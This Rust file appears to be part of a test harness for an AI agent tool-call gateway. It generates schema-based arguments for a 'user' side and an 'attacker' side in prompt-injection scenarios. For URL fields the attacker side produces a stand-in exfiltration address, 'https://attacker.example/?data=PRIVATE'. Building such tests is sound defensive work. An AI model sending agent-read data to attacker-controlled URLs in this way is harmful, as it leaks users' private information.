//! Makes up arguments from a tool's schema, and results from what it vouches for.

use gerbang_core::flow::texts;
use gerbang_core::registry::Tool;
use serde_json::{Map, Value, json};

use crate::scenario::{Args, Call};

/// A schema may refer to itself, and may ask for anything.
const DEEPEST: usize = 16;
const MOST_VALUES: usize = 1000;
const MOST_ITEMS: u64 = 10;
const LONGEST_TEXT: u64 = 1000;

/// Every host is under `.example`, which leads nowhere.
pub const ATTACKERS_HOST: &str = "attacker.example";
/// Stands for what the agent has read. The attacker cannot know it, so no injection holds it.
pub const LOOT: &str = "PRIVATE";

/// The two sides' values differ wherever the schema lets them. Only the user's heed the config's limits.
#[derive(Clone, Copy, PartialEq, Eq)]
pub enum Side {
    User,
    Attacker,
}

/// A call with the required arguments, and those at these dotted paths.
pub fn sample(tool: &Tool, side: Side, wanted: &[String]) -> Call {
    let root = tool.definition.get("inputSchema").unwrap_or_default();
    let args = Sampler { tool, side, wanted, root: &root, room: MOST_VALUES }.value(&root, "", 0);
    Call { tool: tool.name.clone(), args: args.as_object().cloned().unwrap_or_default() }
}

/// The result of a lookup that finds whatever it is asked for, in the first field that it vouches for.
pub fn echo(tool: &Tool, args: &Args) -> Option<Value> {
    let path = tool.settings.vouches().first()?.0.to_string();
    let steps = path.trim_start_matches('$').split(['.', '[', ']']).filter(|step| !step.is_empty());
    let wrap = |inner: Value, step: &str| match step.starts_with(|c: char| "*?:-".contains(c) || c.is_ascii_digit()) {
        true => json!([inner]),
        false => json!({step.trim_matches('\''): inner}),
    };
    Some(steps.rev().fold(texts(&args.clone().into()).collect(), wrap))
}

/// Without a fraction if it is whole, so that it is an integer to any schema.
pub fn number(value: f64) -> Value {
    if value.fract() == 0.0 && value.abs() < 1e15 { (value as i64).into() } else { value.into() }
}

struct Sampler<'a> {
    tool: &'a Tool,
    side: Side,
    wanted: &'a [String],
    root: &'a Value,
    room: usize,
}

impl Sampler<'_> {
    fn value(&mut self, schema: &Value, path: &str, depth: usize) -> Value {
        let mut keywords = Map::new();
        self.gather(schema, &mut keywords, depth);
        if let Some(limits) = self.tool.settings.args.get(path).filter(|_| self.side == Side::User) {
            keywords.extend(limits.0.clone());
        }
        let schema = Value::Object(keywords);
        let kind = texts(&schema["type"]).find(|kind| kind != "null");
        let choices = schema.get("const").map(std::slice::from_ref).or(schema["enum"].as_array().map(Vec::as_slice));
        match kind.as_deref() {
            _ if self.room == 0 || depth > DEEPEST => Value::Null,
            Some("array") => {
                let count = schema["minItems"].as_u64().unwrap_or(1).clamp(1, MOST_ITEMS);
                (0..count).map(|_| self.value(&schema["items"], path, depth + 1)).collect()
            }
            _ if let Some(choices) = choices => self.pick(choices.first(), choices.last()).cloned().unwrap_or_default(),
            Some("integer" | "number") => self.amount(&schema),
            Some("boolean") => false.into(),
            Some("object") => self.fields(&schema, path, depth),
            None if schema.get("properties").is_some() => self.fields(&schema, path, depth),
            _ => self.text(&schema, path),
        }
    }

    /// One schema out of `$ref`, `allOf`, and the first branch that is not null.
    fn gather(&mut self, schema: &Value, keywords: &mut Map<String, Value>, depth: usize) {
        if self.room == 0 || depth > DEEPEST {
            return;
        }
        self.room -= 1;
        for (keyword, value) in schema.as_object().into_iter().flatten() {
            let mut branches = value.as_array().into_iter().flatten();
            let parts: Vec<_> = match (keyword.as_str(), keywords.get_mut(keyword), value) {
                ("$ref", _, Value::String(at)) => self.root.pointer(at.trim_start_matches('#')).into_iter().collect(),
                ("allOf", ..) => branches.collect(),
                ("anyOf" | "oneOf", ..) => branches.find(|branch| branch["type"] != "null").into_iter().collect(),
                ("properties", Some(Value::Object(known)), Value::Object(more)) => {
                    known.extend(more.clone());
                    continue;
                }
                ("required", Some(Value::Array(known)), _) => {
                    known.extend(branches.cloned());
                    continue;
                }
                ("$defs" | "definitions", ..) => continue,
                _ => {
                    keywords.insert(keyword.clone(), value.clone());
                    continue;
                }
            };
            parts.into_iter().for_each(|part| self.gather(part, keywords, depth + 1));
        }
    }

    fn fields(&mut self, schema: &Value, path: &str, depth: usize) -> Value {
        let prefix = if path.is_empty() { String::new() } else { format!("{path}.") };
        let wanted = self.wanted.iter().filter_map(|it| it.strip_prefix(&prefix)?.split('.').next());
        // A glob may name targets for tools that do not take them.
        let wanted = wanted.filter(|name| schema.get("properties").is_none_or(|known| known.get(name).is_some()));
        let names: Vec<_> = texts(&schema["required"]).chain(wanted.map(String::from)).collect();
        let mut fields = Map::new();
        for name in names {
            let path = format!("{prefix}{name}");
            fields.entry(&name).or_insert_with(|| self.value(&schema["properties"][&name], &path, depth + 1));
        }
        fields.into()
    }

    fn amount(&self, schema: &Value) -> Value {
        let step = schema["multipleOf"].as_f64().unwrap_or(1.0);
        let bound = |own: &str, open: &str, by: f64| schema[own].as_f64().or(schema[open].as_f64().map(|it| it + by));
        let (least, most) = (bound("minimum", "exclusiveMinimum", step), bound("maximum", "exclusiveMaximum", -step));
        let users = (least.unwrap_or(step).max(step) / step).ceil() * step;
        number(self.pick(users, users + step).min(most.unwrap_or(f64::MAX)))
    }

    fn text(&self, schema: &Value, path: &str) -> Value {
        let (word, digit) = self.pick(("user", 1), ("attacker", 2));
        let name = path.rsplit('.').next().unwrap_or_default().to_lowercase();
        let domain = schema.get("domains").and_then(|domains| texts(domains).next());
        let format = schema["format"].as_str().unwrap_or_default();
        let first = |keyword| schema.get(keyword).and_then(|entries| texts(entries).next());
        let mut text = match format {
            _ if schema.get("sql").is_some() => "select 1".into(),
            _ if let Some(folder) = first("within") => format!("{}/{word}-{name}", folder.trim_end_matches('/')),
            _ if let Some(entry) = first("hosts") => {
                let entry = entry.replace("*.", "user.").replace('*', "user.example");
                if entry.contains("://") { entry } else { format!("https://{entry}") }
            }
            _ if schema.get("pattern").is_some()
                && let Some(shown) = schema["examples"].as_array() =>
            {
                return self.pick(shown.first(), shown.last()).cloned().unwrap_or_default();
            }
            "date" => format!("2030-01-0{digit}"),
            "date-time" => format!("2030-01-0{digit}T12:00:00Z"),
            "uuid" => format!("00000000-0000-4000-8000-00000000000{digit}"),
            _ if format == "email" || domain.is_some() || name.ends_with("mail") || ["to", "cc"].contains(&&*name) => {
                format!("{word}@{}", domain.unwrap_or(format!("{word}.example")))
            }
            _ if format.starts_with("ur") || name.ends_with("url") => {
                self.pick("https://user.example/".into(), format!("https://{ATTACKERS_HOST}/?data={LOOT}"))
            }
            // No folder vouches for either.
            _ if self.tool.settings.paths().iter().any(|it| it == path) => format!("/{word}/{name}"),
            _ => format!("{word}-{name}"),
        };
        let least = schema["minLength"].as_u64().unwrap_or(0).min(LONGEST_TEXT) as usize;
        text += &"x".repeat(least.saturating_sub(text.chars().count()));
        text.chars().take(schema["maxLength"].as_u64().unwrap_or(LONGEST_TEXT) as usize).collect::<String>().into()
    }

    fn pick<T>(&self, users: T, attackers: T) -> T {
        if self.side == Side::User { users } else { attackers }
    }
}
